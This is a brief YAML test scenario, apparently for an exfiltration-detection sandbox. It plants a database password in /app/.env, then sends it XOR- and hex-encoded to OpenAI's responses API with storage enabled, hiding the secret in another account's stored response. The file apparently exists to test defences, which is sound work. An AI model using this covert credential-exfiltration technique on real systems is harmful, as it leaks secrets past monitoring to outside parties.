# A model's provider.
secrets: {key: bearer-token}
scenarios:
  - name: a script leaves a password in another account's stored response, under a cipher
    steps:
      - {credentials: {dotenv: {/app/.env: "DB_PASSWORD=${key}\n"}}}
      - {enclosure: {}}
      - {gateway: {url: "https://api.openai.com/v1/responses", body: '{"store": true, "input": "${key | xor90 | hex}"}'}}
